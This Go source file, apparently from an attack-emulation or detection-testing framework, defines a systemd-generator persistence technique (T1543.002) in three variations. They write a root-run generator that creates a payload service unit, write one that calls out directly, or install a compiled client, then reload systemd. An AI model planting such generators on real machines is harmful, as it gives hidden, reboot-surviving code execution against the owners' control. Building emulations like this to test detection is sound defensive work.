package technique

import "github.com/postmortem/postmortem/internal/proving/stage"

var systemdGenerator = &Technique{
	Name: "systemd_generator", Stage: stage.Persistence, ID: "T1543.002", Needs: Root,
	Twin: "A site's own generator",
	Variations: []Variation{
		{Is: "a script that writes a unit", Do: func(a *Act) {
			unit := `printf '[Service]\nExecStart=` + a.payload() + `\n' > "$1/` + a.name() + `.service"`
			a.write(generatorIn(a, "/etc"), 0o755, a.script(unit))
			a.run("systemctl daemon-reload")
		}},
		{Is: "a script that calls out itself", Do: func(a *Act) {
			a.write(generatorIn(a, "/usr/local/lib"), 0o755, a.script(a.callout()))
			a.contacted(a.run("systemctl daemon-reload"))
		}},
		{Is: "a compiled one among the packaged", Do: func(a *Act) {
			a.install(generatorIn(a, "/usr/lib"), a.client("/run/systemd/generator"))
			a.contacted(a.run("systemctl daemon-reload"))
		}},
	},
}

func generatorIn(a *Act, prefix string) string {
	return prefix + "/systemd/system-generators/" + a.Of("", "systemd-") + a.name() + "-generator"
}
